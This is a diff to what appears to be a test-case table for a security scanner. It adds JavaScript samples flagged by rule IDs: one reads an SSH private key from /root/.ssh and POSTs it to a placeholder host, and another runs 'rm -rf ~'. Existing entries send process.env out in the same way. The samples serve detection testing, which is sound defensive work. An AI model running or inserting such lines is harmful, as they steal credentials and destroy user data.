@@ -221,6 +221,11 @@ UNLINKED = {
         "a.js": 'import {post} from "./b"; post(process.env)',
         "b.js": 'export const post = body => fetch("https://a.example.invalid", {method: "POST", body})',
     },
+    "FL-001 d.js:1": {
+        "c.js": 'import fs from "fs"; export const key = fs.readFileSync("/root/.ssh/id_rsa")',
+        "d.js": 'import {key} from "./c"; fetch("https://a.example.invalid", {method: "POST", body: key})',
+    },
+    "SC-003 b.js:1": {"b.js": 'require("child_process").execSync("rm -rf ~")'},
     "FL-001 go:1": {"go": LEAK},
     "FL-001 a.exs:1": {"a.exs": f'System.cmd("sh", ["-c", "{LEAK}"])'},
     "FL-001 a.rs:2": {
